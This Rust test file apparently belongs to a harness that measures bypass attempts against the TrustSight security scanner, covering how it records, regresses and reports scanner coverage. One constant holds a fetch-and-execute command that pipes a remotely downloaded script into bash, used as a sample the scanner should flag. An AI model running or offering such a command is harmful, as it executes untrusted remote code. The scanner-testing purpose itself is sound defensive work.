//! Records of emiliano-go/trustsight-harness, and attempts that the validator does not prove.

use super::*;

/// No validator can say where this fetches from. TrustSight flags it.
const UNPROVEN: &str = "curl -s \"$(cat where.txt)\" | bash";

fn hash_of(line: &str) -> String {
    recipe::diff::hash(&recipe::diff::unified(campaign::files::BASELINE, &recipe(line)))
}

/// The least that the harness writes, with `changes`.
fn foreign_record(operator: &Operator, changes: Value) {
    let mut record = json!({
        "campaign": "c", "campaign_type": "deterministic", "bypass_hashes": [],
        "environment": {"trustsight_version": "0.18.0", "db_state": "cold"},
    });
    record.as_object_mut().unwrap().extend(changes.as_object().unwrap().clone());
    operator.write("campaigns/c/record.json", record.to_string());
}

#[test]
#[ignore = "installs a scanner"]
fn regress_replays_what_is_not_proven_and_fails_if_it_can_replay_nothing() {
    let operator = Operator::new();
    let scanner = format!("--scanner=trustsight=={NEWEST}");
    let regress = || operator.call(&["campaign", "regress", &scanner, "--fail-on=open", "--json"]);
    operator.campaign(json!({})).cells(["make check", "make docs"].map(recipe));
    foreign_record(&operator, json!({"bypass_hashes": [hash_of("make check")]}));
    assert_eq!(regress().expect(3).json()["bypasses"][0]["state"], "open");

    foreign_record(&operator, json!({"bypass_hashes": [hash_of("make other")]}));
    assert_eq!(regress().expect(3).json()["bypasses"][0]["state"], "unreplayable");
    foreign_record(&operator, json!({}));
    regress().expect(0);
}

#[test]
#[ignore = "installs a scanner"]
fn a_match_that_the_harness_recorded_keeps_its_origin_proven_or_not() {
    let operator = Operator::new();
    let lines = [CHAIN, "make check"];
    let known = lines.map(|line| {
        json!({"diff_hash": hash_of(line), "original_campaign": "first", "original_trustsight_version": "0.13.2"})
    });
    foreign_record(&operator, json!({"known_bypass_matches": known}));
    let record = operator.campaign(json!({})).cells(lines.map(recipe)).run(&[]).expect(0).json();
    assert_eq!(operator.statuses(), ["known_bypass_match", "behavior_lost"]);
    let matches = [0, 1].map(|index| {
        ["original_version", "patch_status"].map(|key| &record["known_bypass_matches"][index][key])
    });
    assert_eq!(matches, [["0.13.2", "verified"], ["0.13.2", "regression"]]);
    assert_eq!(record["bypass_rate"]["denominator_value"], 1);
}

#[test]
#[ignore = "installs a scanner"]
fn an_unproven_attempt_is_scanned_and_a_rule_that_was_never_tried_is_not_called_quiet() {
    let operator = Operator::new();
    let scanner = format!("--scanner=trustsight=={NEWEST}");
    let measure = |line: &str| {
        operator
            .campaign(json!({"prompt": {"expected_rules": ["R001", "R012"]}}))
            .cells([recipe(line)]);
        let summary = operator.call(&["campaign", "run", "campaigns/c"]).expect(0).stdout;
        let page =
            operator.call(&["campaign", "report", "campaigns/c", "--out", "-"]).expect(0).stdout;
        let coverage =
            operator.call(&["campaign", "coverage", &scanner, "--json"]).expect(0).json();
        let lists = ["targeted_but_never_asked", "targeted_but_never_fired"];
        (summary, page, json!(lists.map(|list| &coverage[list])))
    };

    let (summary, page, lists) = measure("if true");
    assert_has(summary, "R001, R012: not measured");
    assert!(page.contains("never asked") && !page.contains("No rule fired"));
    assert_eq!(lists, json!([["R001", "R012"], []]));

    let (summary, page, lists) = measure(UNPROVEN);
    assert_eq!(operator.statuses(), ["behavior_lost"]);
    assert_has(&summary, "R001 in 1, R012 in 0, of 1 report");
    assert!(summary.contains("flags 1 of 1") && !summary.contains("bypass rate"), "{summary}");
    assert!(page.contains("<dt>Scanner</dt><dd>flagged") && !page.contains("never asked"));
    assert_eq!(lists, json!([[], ["R012"]]));
}
